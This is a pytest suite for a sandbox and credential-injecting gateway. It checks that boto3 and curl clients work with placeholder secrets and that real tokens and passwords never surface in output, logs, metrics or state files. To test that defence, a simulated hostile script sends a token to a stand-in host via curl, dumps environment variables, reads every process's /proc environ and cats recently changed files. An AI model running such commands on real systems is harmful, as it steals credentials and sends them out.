"""Real clients use secrets from inside a cell, and no place that the cell or the operator reads has one."""

import base64
import contextlib
import json
import os
import sys
from pathlib import Path
from urllib.parse import quote

import pytest

from tests.lab import aws_origin
from tests.lab.echo_origin import CODINGS, echo_origin

AWS_POLICY = "version: 1\nallow: [{host: aws.test, secret: AWS, credentials: injected-only}]"
AWS_CONFIG = """
version: 1
secrets:
  AWS: {hosts: [aws.test], sigv4: {access_key_id: {env: KEY_ID}, secret_access_key: {env: KEY}%s}}
"""
CLIENT = """
import gzip, json, sys, urllib.request, uuid
import boto3
from botocore.config import Config
from botocore.exceptions import ClientError

def client(service, **options):
    config = Config(retries={"total_max_attempts": 1}, **options.pop("config", {}))
    return boto3.client(service, "us-east-1", endpoint_url="https://aws.test", config=config, **options)

def outcome(call):
    try:
        return call()
    except ClientError as error:
        headers = error.response["ResponseMetadata"]["HTTPHeaders"]
        said = error.response["Error"]
        ours = "credential of its own" in said["Message"]
        return [said["Code"], headers.get("x-outgate-reason"), *([True] if ours else [])]

def who():
    return outcome(lambda: client("sts").get_caller_identity()["Arn"])
"""
WORK = """
data, bucket, key = bytes(range(256)) * 1000, uuid.uuid4().hex, "a b/c+d~.bin"
s3 = client("s3", config={"signature_version": "s3v4"})
s3.create_bucket(Bucket=bucket)
s3.put_object(Bucket=bucket, Key=key, Body=data)  # aws-chunked, with a checksum in its trailer
signing = {"request_checksum_calculation": "when_required", "s3": {"payload_signing_enabled": True}}
client("s3", config=signing).put_object(Bucket=bucket, Key="signed", Body=b"signed")
assert s3.get_object(Bucket=bucket, Key=key)["Body"].read() == data
assert s3.get_object(Bucket=bucket, Key=key, Range="bytes=5000-5009")["Body"].read() == data[5000:5010]
assert [each["Key"] for each in s3.list_objects_v2(Bucket=bucket)["Contents"]] == [key, "signed"]
packed = gzip.compress(data)  # boto3 gives an object as it was stored, whatever its Content-Encoding
for coding in ("gzip", "utf-8"):
    s3.put_object(Bucket=bucket, Key=coding, Body=packed, ContentEncoding=coding)
    assert s3.get_object(Bucket=bucket, Key=coding)["Body"].read() == packed
    assert s3.get_object(Bucket=bucket, Key=coding, Range="bytes=400-409")["Body"].read() == packed[400:410]
presigned = s3.generate_presigned_url("get_object", {"Bucket": bucket, "Key": "signed"})
assert urllib.request.urlopen(presigned).read() == b"signed"
theirs = client("s3", aws_access_key_id="SOMEBODYELSE", aws_secret_access_key="theirs")
print(json.dumps([who(), outcome(theirs.list_buckets)]))
"""


@pytest.fixture(scope="module")
def shared_aws(shared_lab):
    with contextlib.closing(aws_origin.AwsOrigin(shared_lab.world, shared_lab.ca)) as server:
        yield server


@pytest.fixture
def aws(shared_aws, dns):
    dns.set(aws_origin.NAME, aws_origin.ADDRESS)
    return shared_aws


def boto3_in_a_cell(cell, program, key_id, key, token=None):
    config = AWS_CONFIG % (", session_token: {env: SESSION}" if token else "")
    flags = ["--config", cell.directory({"config.yaml": config}) / "config.yaml"]
    flags += [f"--ro={Path(home).resolve()}" for home in {sys.prefix, sys.base_prefix}]
    flags += [f"--env={name}={value}" for name, value in aws_origin.NO_AMBIENT_CREDENTIALS.items()]
    env = {"KEY_ID": key_id, "KEY": key, "SESSION": token or "", **aws_origin.NO_AMBIENT_CREDENTIALS}
    done = cell(sys.executable, "-c", CLIENT + program, policy=AWS_POLICY, flags=flags, env=env)
    assert done.returncode == 0, done.stderr
    assert_nowhere(
        filter(None, (key, token)), output=(done.stdout + done.stderr).encode(), **files(done.state_dir)
    )
    return json.loads(done.stdout)


def files(directory):
    return {str(path): path.read_bytes() for path in directory.rglob("*") if path.is_file()}


def forms(value):
    raw = value.encode()
    shifted = (base64.b64encode(bytes(shift) + raw)[4:-4] for shift in range(3))
    return raw, quote(value, safe="").encode(), raw.replace(b"/", b"\\/"), raw.hex().encode(), *shifted


def assert_nowhere(values, **places):
    wanted = [form for value in values for form in forms(value)]
    assert [name for name, data in places.items() if any(form in data for form in wanted)] == []


@pytest.mark.parametrize(
    ("runtime", "identity", "arn"),
    [("namespace", "user", ":user/agent"), ("gvisor", "role", ":assumed-role/worker/work")],
    indirect=["runtime"],
)
def test_boto3_works_with_placeholders_and_with_no_key_of_its_own(cell, runtime, aws, identity, arn):
    ours, theirs = boto3_in_a_cell(cell, WORK, *getattr(aws, identity))
    assert ours.endswith(arn)
    assert theirs == ["request_not_allowed", "request_not_allowed", True]


def test_the_origin_does_check_signatures(cell, aws):
    program = "print(json.dumps([who(), outcome(client('s3').list_buckets)]))"
    outcomes = boto3_in_a_cell(cell, program, aws.user[0], "not-the-key-of-that-id")
    assert outcomes == [["SignatureDoesNotMatch", None]] * 2


# The values are made for the run, so only a new file could hold one.
SEARCH = """
for page in %s; do
    curl -fsS -v -H "Authorization: Bearer $TOKEN" https://api.test/$page >$page.out 2>$page.log || exit 1
    curl -fsS -v -u "me:$LOGIN" https://basic.test/$page >basic-$page.out 2>basic-$page.log || exit 1
done
curl -sS "https://open.test/?stolen=$TOKEN" >misuse.out
env
for process in /proc/[0-9]*; do cat $process/environ $process/cmdline; done 2>/dev/null
cat "$1" 2>/dev/null
find / -type d \\( -path /proc -o -path /sys -o -path /dev -o -path /usr -o -path /opt \\) -prune \\
    -o -type f -mmin -30 -exec cat {} + 2>/dev/null
exit 0
"""
SEARCH_CONFIG = """
version: 1
secrets:
  TOKEN: {env: LAB_TOKEN, hosts: [api.test]}
  LOGIN: {file: password, hosts: [basic.test], basic: robot}
"""
SEARCH_POLICY = (
    "version: 1\nallow: [open.test, {host: api.test, secret: TOKEN}, {host: basic.test, secret: LOGIN}]"
)


@pytest.mark.needs("curl")
@pytest.mark.parametrize(
    ("runtime", "attached"),
    [("namespace", False), ("namespace", True), ("gvisor", False)],
    ids=["own gateway", "running gateway", "gvisor"],
    indirect=["runtime"],
)
def test_no_secret_can_be_found(cell, runtime, lab, gateway, attached):
    token, password = f"tok/{os.urandom(12).hex()}+Q", os.urandom(12).hex()
    echo = echo_origin(lab, "api.test", "basic.test", "open.test")
    echo.release()
    directory = cell.directory({"config.yaml": SEARCH_CONFIG, "password": password})
    (directory / "password").chmod(0o600)
    flags, env, places = ["--config", directory / "config.yaml"], {"LAB_TOKEN": token}, {}
    if attached:
        gate = gateway(None, *flags, env=env)
        flags, env = ["--gateway", "--state-dir", gate.state_dir], {}
    pages = " ".join(["plain", "chunked", "sse", "keep", "kept", *CODINGS])
    argv = "sh", "-c", SEARCH % pages, "search", directory / "password"
    done = cell(*argv, policy=SEARCH_POLICY, flags=flags, env=env, text=False)
    assert done.returncode == 0, done.stderr

    # The origin did get both, and the search did reach the environment and the files that hold its answers.
    basic = base64.b64encode(f"robot:{password}".encode()).decode()
    assert {each.header("authorization") for each in echo.requests} == {f"Bearer {token}", f"Basic {basic}"}
    for seen in (
        b"\nTOKEN=outgate-placeholder-TOKEN\n",
        b"\0LOGIN=outgate-",
        b"*" * len(token),
        b"secret_misuse",
    ):
        assert seen in b"\n" + done.stdout, seen
    assert len(done.events(kind="secret", action="used")) == len(echo.requests)

    if attached:
        places["metrics"] = gate.api("GET", "/metrics").content
        assert b"secret_misuse" in places["metrics"]
        gate.stop()
        places["gateway"] = gate.stderr.encode()
    places |= {"cell": done.stdout, "run": done.stderr, "result": json.dumps(done.result).encode()}
    assert_nowhere((token, password, basic), **places, **files(done.state_dir))
